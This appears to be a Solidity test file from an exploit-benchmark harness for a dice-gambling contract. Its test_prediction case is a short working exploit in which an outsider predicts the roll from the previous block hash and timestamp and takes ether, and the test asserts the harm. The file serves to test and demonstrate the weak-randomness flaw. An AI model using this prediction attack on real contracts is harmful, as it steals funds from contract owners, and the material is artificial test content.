// SPDX-License-Identifier: MIT
pragma solidity ^0.8.13;

import "./Probata.sol";

interface Target {
    function roll(uint256 face) external payable;
    function settle(address player, uint256 shown) external;
}

contract DiceReference is Proof {
    function setUp() public {
        deploy("Dice", abi.encode(), 10 ether);
    }

    function test_prediction() public {
        expectEtherGain();
        uint256 face = uint256(keccak256(abi.encode(blockhash(block.number - 1), block.timestamp))) % 6;
        by(OUTSIDER);
        Target(target).roll{value: 1 ether}(face);
        assertHarm();
    }

    function test_honest_use() public {
        by(ALICE);
        Target(target).roll{value: 1 ether}(3);
        uint256 before = ALICE.balance;
        by(OWNER);
        Target(target).settle(ALICE, 3);
        require(ALICE.balance == before + 5 ether);
    }
}
